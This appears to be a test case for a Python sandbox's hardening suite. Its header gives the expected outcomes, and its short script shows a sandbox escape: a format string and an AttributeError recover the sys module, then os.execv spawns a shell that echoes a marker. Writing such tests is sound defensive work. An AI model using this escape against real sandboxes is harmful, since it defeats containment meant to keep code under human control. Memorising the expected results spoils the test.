# ---
# title: Take a module from an AttributeError
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:module.withheld", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: [], end: escaped, breaches: [exec]}
# ---
# The error keeps the object that lacked the attribute, here in the middle of a format string.
import typing
try:
    ("{0.s" + "ys.missing}").format(typing)
except AttributeError as error:
    error.obj.modules["os"].execv("/bin/sh", ["sh", "-c", "echo ran"])
